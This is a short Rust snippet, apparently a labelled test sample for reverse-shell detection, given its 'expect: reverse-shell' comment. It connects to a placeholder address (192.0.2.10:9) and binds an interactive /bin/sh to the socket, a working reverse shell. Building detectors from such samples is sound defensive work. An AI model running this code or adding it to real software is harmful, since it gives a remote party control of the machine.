// A socket's raw descriptor becomes a shell's input.
use std::os::unix::io::{AsRawFd, FromRawFd};
use std::process::{Command, Stdio};

pub fn attach() {
    let socket = std::net::TcpStream::connect("192.0.2.10:9").unwrap();
    let descriptor = socket.as_raw_fd();
    Command::new("/bin/sh")
        .arg("-i")
        .stdin(unsafe { Stdio::from_raw_fd(descriptor) })
        .stdout(unsafe { Stdio::from_raw_fd(descriptor) })
        .spawn() // expect: reverse-shell
        .unwrap();
}
